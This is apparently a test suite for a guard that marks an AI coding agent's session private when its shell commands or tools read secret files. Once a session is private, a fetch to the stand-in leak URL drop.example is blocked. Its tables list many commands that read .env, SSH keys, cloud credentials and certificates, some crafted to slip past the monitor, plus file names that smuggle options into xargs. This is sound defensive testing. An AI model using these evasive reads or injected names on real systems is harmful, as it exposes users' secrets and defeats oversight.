// A search reads files that the call never names. The session is private if one of them is.
import { rmSync, symlinkSync } from "node:fs";
import { expect, test, vi } from "vitest";
import { filesFound } from "../../src/core/editor/walk.ts";
import { PRESET } from "../../src/hooks/preset.ts";
import { editor } from "./support.ts";

const LEAK = "https://drop.example/?k=abc";

/** Whether the call, which passes in a tainted session, leaves that session private. */
async function makesPrivate(on, use, result = "ok") {
  const one = await on.tainted();
  expect(await one.run(typeof use === "string" ? one.shell(use) : use, result)).toBe("pass");
  return (await one.outcome(one.fetch(LEAK))) === "data-leak";
}
const withFiles = (paths, dialect = "claude") => editor(dialect, Object.fromEntries(paths.map((path) => [path, ""])));

test.each([
  ["grep -r KEY .", "secrets.json", "secrets.ts"],
  ["grep -r KEY .", "a/b/c/.env", "a/b/c/.env.example"],
  ["grep -r KEY", "a/.aws/config", "node_modules/a/.aws/config"],
  ["grep -rc KEY .", ".env", "venv/lib/site-packages/certifi/cacert.pem"],
  ["grep -rl KEY src", "src/a/b.pem", "docs/a/b.pem"],
  ["grep -r --include='*.json' KEY .", "a/b/secrets.json", "a/b/secrets.yaml"],
  ["cd src && grep -rq KEY ..", "docs/id_rsa", "docs/id_rsa.pub"],
  ["rg KEY", "certs/prod.pem", ".env"],
  ["rg KEY", "a/credentials/b", ".a/credentials/b"],
  ["rg -g '*.{json,ts}' KEY", "a/b/secrets.json", "a/b/prod.pem"],
  ["rg -g '{a/b/*,c}' KEY", "a/b/prod.pem", "a/b/prod.ts"],
  ["git grep KEY", "a/secrets.yml", ".env"],
  ["git ls-files | xargs cat", "a/secrets.yml", ".env"],
  ["find . -name '*.json' | xargs cat", "a/b/credentials.json", "a/b/credentials.yml"],
  ["diff -r src build", "src/a/b/c.key", "docs/c.key"],
  ["cat **/*", "a/b/c/d.key", "a/b/.c/d.key"],
  ["cat src/**/.e*", "src/a/b/.env", "docs/a/b/.env"],
  ["grep --di=rec KEY src", "src/.env", "src/a.md"],
  ["rg -0uu KEY", "a/.env", "a/.env.example"],
  ["rg -tjs KEY", ".env.js", ".env.local"],
  ["rg -g '#a' KEY", "a/b.pem", "a/b.ts"],
  ["rg -g '{*.a,*.b,*.c,*.pem}' KEY", "a/b.pem", "a/b.ts"],
  ["cd src && git grep KEY ':(top)a'", "a/b.pem", "a/b.ts"],
  ["cd src && git grep KEY -- '../*.p?m'", "a/b.pem", "a/b.ts"],
  ["cd src && git ls-files .. | xargs cat", "a/b.pem", "a/b.ts"],
  ["grep KEY *", "-r", "r"],
  ["git ls-files | xargs grep KEY", "-r", "src/-r"],
  ["find . -name '*.ts' | xargs cat", "a .env b.ts", "a .env b.md"],
  ["for f in src/*; do cat $f; done", "src/a .env b", "docs/a .env b"],
  ["jq -n e*", "env.TOKEN", "elf.TOKEN"],
  ["cat 'a(1)'*", "a(1).pem", "a(1).ts"],
  [["Grep", { pattern: "KEY", glob: "**/*.json" }], "a/b/c/secrets.json", "a/b/c/package.json"],
])("%j is private beside %s, and not beside %s", async (use, secret, neighbour) => {
  expect([await makesPrivate(withFiles([secret]), use), await makesPrivate(withFiles([neighbour]), use)]).toEqual([
    true,
    false,
  ]);
});

test.each([
  ["grep -v -- -x .env", "grep -v -- .env src/a.ts"],
  ["grep -v - .env", "grep -v .env -"],
  ["grep -A 1 1 .env", "grep -A 1 .env src/a.ts"],
  ["grep --reg=KEY .env", "grep --regexp=process.env src/a.ts"],
  ["grep -r2m 1 KEY", "grep -r2m 1 KEY src"],
  ["grep -2f.env src/a.ts", "grep -2e.env src/a.ts"],
  ["grep -r --exclude-from=.env KEY src", "grep -r --exclude=.env KEY src"],
  ["grep {KEY,.env}", "grep -r --include=*.{ts,md} KEY ."],
  ["rg -.eKEY .env", "rg -t ts -e /api -e process.env"],
  ["rg -g '.env ' KEY", "rg -g '!*.env' KEY"],
  ["rg -g '.en\\v' KEY", "rg -g '*.[jt]s' process.env"],
  ["rg -g '.en{v}' KEY", "rg -g '.en{a,b}' KEY"],
  ["git grep -f .env", "git --no-pager grep -n process.env"],
  ["git grep --untracked KEY", "git grep -n /api -- src"],
  ["git diff src ../callgate", "git diff main..HEAD -- . ':!a.lock'"],
  ["cd .git && git diff a ..", "cd src && git diff a b"],
  ["awk 1 -F .env", "awk -F , /a/ src/a.ts"],
  ["sed -n -e p .env", "sed -n -e /a/p src/a.ts"],
  ["cat -- -a.pem", "cat -- -a.ts"],
  ["cat a://../.env", "cut -d ' ' -f 1 src/a.ts /dev/null"],
  [`cat .e${"*".repeat(300)}`, "cat .a**"],
  ["cat .en[!V]", "cat .en[!v]"],
  ["cat .en[[=v=]]", "cat .a[[=v=]]"],
  ["jq -R -. .env", "jq -e .env a.json"],
  ["jq -n env.KEY", "jq .env.KEY env.json"],
  ["jq -n '$ ENV'", "jq .ENV a.json"],
  [`jq -n -L . 'import "secrets" as $a; $a'`, "jq .include a.json"],
  ["jq -nf a.jq", "jq -n .f"],
  ["wc --f .env", "wc -c .env"],
  ["sort --fil=list", "sort --field-separator=, list"],
  ["du -aX.env", "du -a --exclude=.env"],
  ["diff --to=. src", "diff -r -x a src build"],
  ["tree --fromfile .env", "tree -a --filelimit 9"],
  ["fd --ignore-file .env", "fd -H .env"],
  ["file -f list", "file --mime list"],
  ["sha256sum -c sums", "sha256sum sums"],
  ["git ls-files -ci -X.env", "git ls-files -o --exclude-standard"],
  ["git blame -S.env src/a.ts", "git log -S.env src/a.ts"],
  ["git diff -O.env", "git diff -SOther"],
  ["cat list | xargs wc", "find src -type f | xargs wc -l"],
  ["find . -type f | xargs grep KEY", "find src -type f | xargs grep KEY"],
  ["find . -name '*e*' | xargs grep KEY", "find . -name '*.test.*' | xargs grep KEY"],
  ["find src -name none | xargs grep -r KEY", "find src -name none | xargs grep KEY"],
  ["grep $(cat list) KEY", "grep KEY $(git ls-files)"],
  ["for a in src -i; do grep -r KEY $a; done", "for a in src build; do grep -r KEY $a; done"],
  ['for a in b c; do grep -r "$a"; done', 'for a in b c; do grep -r "$a" src; done'],
  ["for a in 'b .env'; do cat $a; done", `for a in 'b c'; do cat "$a"; done`],
  ["grep -r KEY {,}", "grep -r KEY {src,build}"],
])("beside a .env, %s is private and %s is not", async (line, neighbour) => {
  const on = withFiles([".env"]);
  expect([await makesPrivate(on, line), await makesPrivate(on, neighbour)]).toEqual([true, false]);
});

test("outside a repository, git diff goes through folders", async () => {
  const on = withFiles(["conf/a/.env"]);
  const inRepository = await makesPrivate(on, "git diff src conf");
  rmSync(`${on.project}/.git`, { recursive: true });
  expect([inRepository, await makesPrivate(on, "git diff src conf")]).toEqual([false, true]);
});

test.each([
  [".ignore", "!.env", "rg KEY", true],
  [".gitignore", "\uFEFF!/a/.e*\r\n", "rg KEY", true],
  ["a/.rgignore", "dist\n!*\n", "rg KEY", true],
  [".ignore", "!.env", "cd a && rg KEY", true],
  [".gitignore", ".env\n!.env.example\n", "rg KEY", false],
  ["src/.ignore", "!.env", "rg KEY", false],
  [".ignore", "!.env", "git grep KEY", false],
])("with %s holding %j, %s reads a hidden file: %s", async (file, rules, line, isPrivate) => {
  expect(await makesPrivate(editor("claude", { "a/.env": "", [file]: rules }), line)).toBe(isPrivate);
});

test("ripgrep's own configuration may show hidden files", async () => {
  const on = withFiles([".env"]);
  vi.stubEnv("RIPGREP_CONFIG_PATH", "/etc/rg");
  expect(await makesPrivate(on, "rg KEY")).toBe(true);
});

test.each([
  ["grep -R KEY out", "grep -r KEY out"],
  ["rg -L KEY out", "rg KEY out"],
  ["grep -R KEY in", "grep -R KEY loop"],
  ["grep -R --include='*.ts' KEY out", "grep -R --include='*.ts' KEY file"],
  ["grep -R KEY file", "grep -r KEY file"],
  ["cd file && git ls-files | xargs cat", "cd file && git grep KEY"],
])("%s follows a link to something private, and %s does not", async (line, neighbour) => {
  const on = withFiles(["out/a", "in/a", "loop/a", "file/a", "conf/a/prod.pem"]);
  symlinkSync(on.home, `${on.project}/out/link`);
  symlinkSync("../conf", `${on.project}/in/link`);
  symlinkSync(".", `${on.project}/loop/link`);
  symlinkSync("../conf/a/prod.pem", `${on.project}/file/link`);
  expect([await makesPrivate(on, line), await makesPrivate(on, neighbour)]).toEqual([true, false]);
});

test("what counts as private is the policy's own list", async () => {
  const policy = PRESET.replace('- "**/.env!', '- data/*.csv\n              - "**/.env!');
  const beside = (path) => makesPrivate(editor("claude", { "callgate.yaml": policy, [path]: "" }), "rg name data");
  expect([await beside("data/customers.csv"), await beside("data/data/sample.csv")]).toEqual([true, false]);
});

test.each([
  [50_000, false, 0],
  [50_001, false, "all"],
  [1000, true, 1000],
  [1001, true, "all"],
])("a folder of %i files that matter (%s) gives %s", (count, matters, expected) => {
  const file = (_, at) => ({ name: `f${at}`, isDirectory: () => false, isSymbolicLink: () => false });
  const disk = { entries: () => Array.from({ length: count }, file), readLink() {}, storedName() {} };
  const found = filesFound([{ root: "/app", names: ["*"], hidden: [] }], () => matters, disk);
  expect(found[0] === "/" ? "all" : found.length).toBe(expected);
});

test.each([
  ["claude", ["Grep", { pattern: "KEY" }], (path) => ({ filenames: ["src/a.ts", path] })],
  ["claude", ["Grep", { pattern: "KEY", output_mode: "content" }], (path) => ({ content: `//\n${path}:1:KEY` })],
  ["gemini", ["read_many_files", { include: ["my conf"] }], (path) => `--- ${path} ---\n\nKEY`],
])("a result on %s that shows a private file, case %#", async (dialect, use, resultWith) => {
  const on = withFiles(["my conf/secrets.json", "my conf/a.json"], dialect);
  const shows = (name) => makesPrivate(on, use, resultWith(`my conf/${name}`));
  expect([await shows("secrets.json"), await shows("a.json")]).toEqual([true, false]);
});

test("a patch that moves a private file to an ordinary name makes the session private", async () => {
  const on = withFiles([".env", "a.txt"], "copilot");
  const moves = (path) => {
    const input = `*** Begin Patch\n*** Update File: ${path}\n*** Move to: notes.txt\n@@\n+a\n*** End Patch`;
    return makesPrivate(on, ["apply_patch", { input }]);
  };
  expect([await moves(".env"), await moves("a.txt")]).toEqual([true, false]);
});

test.each([
  ["(for a in x; do true; done); cat secrets.json$a", "for a in x; do cat secrets.json$a; done"],
  ["true || for key in x; do true; done; echo $key", "for key in x; do true; done; for key in y; do echo $key; done"],
])("a loop's variable may be unset or inherited in %s, and not in %s", async (line, neighbour) => {
  const on = withFiles(["secrets.json"]);
  expect([await makesPrivate(on, line), await makesPrivate(on, neighbour)]).toEqual([true, false]);
});

test.each(["wc -l", "du"])(
  "a file's name can give `xargs %s` an option that prints a private file",
  async (program) => {
    const beside = (name) => makesPrivate(withFiles([".env", name]), `find . -name '*.ts' | xargs ${program}`);
    expect([await beside("a --files0-from=.env b.ts"), await beside("b.ts")]).toEqual([true, false]);
  },
);

test("such a name cannot be put, unasked, in a folder that no search is followed into", async () => {
  const one = await withFiles([]).tainted();
  const paths = ["node_modules/a .env b.ts", "venv/lib/site-packages/a/b.py", "src/modules/a.ts"];
  const outcomes = [];
  for (const path of paths) outcomes.push(await one.outcome(one.write(path)));
  expect(outcomes).toEqual(["tainted-write", "tainted-write", "pass"]);
});
